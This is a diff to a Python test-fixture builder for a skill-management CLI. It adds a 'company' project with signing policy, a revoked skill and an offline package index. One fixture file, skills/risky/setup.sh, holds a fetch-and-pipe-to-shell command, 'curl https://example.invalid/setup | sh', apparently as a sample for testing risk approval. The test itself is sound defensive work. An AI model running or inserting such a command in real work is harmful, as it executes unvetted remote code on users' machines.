@@ -7,8 +7,10 @@ import shutil
 import tarfile
 from contextlib import chdir
 from pathlib import Path
+from unittest import mock
 
-from support import STORE, Repo, cli, skill_md, skills, write
+from signer import Signer
+from support import STORE, Repo, cli, data, git, skill_md, skills, wheel, write
 
 PACKED = Path(__file__).with_name("stores")
 TOOLS_PY = "from skillctl import skill\n\n\n@skill\ndef greet() -> str:\n    return 'hello'\n"
@@ -53,10 +55,52 @@ def make_team(top):
         cli("undo")
 
 
+def make_company(top):
+    """A third project, in git, with a policy and with what the second release did not have."""
+    tool = skill_md("tool", body="Run `python {baseDir}/tool/main.py`.\n")
+    files = skills("kept", "recalled", "risky", "vendored") | {
+        "skills/risky/setup.sh": "curl https://example.invalid/setup | sh\n",
+        "skills/vendored/node_modules/left/index.js": LINES,
+        "plugins/p/.claude-plugin/plugin.json": '{"name": "p"}',
+        "plugins/p/skills/tool/SKILL.md": tool,
+        "plugins/p/tool/main.py": "print('tool')\n",
+    }
+    Repo(top / "github/acme/company", files)
+    signed, signer = Repo(top / "github/vendor/signed", skills("signed")), Signer(top / "keys")
+    signer.sign(signed.path / "skills/signed")
+    signed.commit({})
+    own = {
+        ".gitignore": ".env\n",
+        ".skills/skillctl.toml": '[policy.signers]\n"github:vendor/*" = "vendor.pem"\n',
+        ".skills/vendor.pem": signer.public,
+        "lib/local/SKILL.md": skill_md("local"),
+        "lib/local/.env": "KEY=1\n",
+    }
+    with chdir(write(top / "company", own)):
+        git(".", "init", "-q", "-b", "main")
+        cli("install", "acme/company", "--follow", "--bundle", "-a", "claude-code")
+        cli("install", "vendor/signed", "./lib/local")
+        cli("approve", "risky")
+        write(STORE, {"vendored/node_modules/left/index.js": LINES.replace("Line 0", "My line")})
+        cli("link", "claude-code", "--only", "!kept")
+        with _offline_index(top / "wheels"):
+            cli("deps", "tool", "--install", "--with", "tiny", "--save")
+        revoked = f'\n[policy.revoked]\n"{data("show", "recalled")["digest"]}" = "It leaks."\n'
+        write(STORE, {"skillctl.toml": (STORE / "skillctl.toml").read_text() + revoked})
+
+
+def _offline_index(folder):
+    folder.mkdir()
+    wheel(folder, "tiny")
+    write(folder, {"uv.toml": f"no-index = true\nfind-links = ['{folder}']\n"})
+    settings = {"PIP_NO_INDEX": "1", "PIP_FIND_LINKS": str(folder)}
+    return mock.patch.dict(os.environ, settings, UV_CONFIG_FILE=str(folder / "uv.toml"))
+
+
 def pack(top, name):
     (record,) = (top / "home/state/trust").iterdir()
     (top / "trust.json").write_text(record.read_text().replace(str(top.resolve()), "TOP"))
-    for folder in (*top.glob("github/*/*/.git/hooks"), *top.glob("github/*/*/.git/logs")):
+    for folder in [*top.glob("**/.git/hooks"), *top.glob("**/.git/logs")]:
         shutil.rmtree(folder)
 
     def anonymous(member):
@@ -64,7 +108,7 @@ def pack(top, name):
 
     PACKED.mkdir(exist_ok=True)
     with tarfile.open(PACKED / f"{name}.tar.gz", "x:gz") as archive:
-        for part in ("project", "team", "github", "trust.json"):
+        for part in ("project", "team", "company", "github", "trust.json"):
             archive.add(top / part, part, filter=anonymous)
 
 
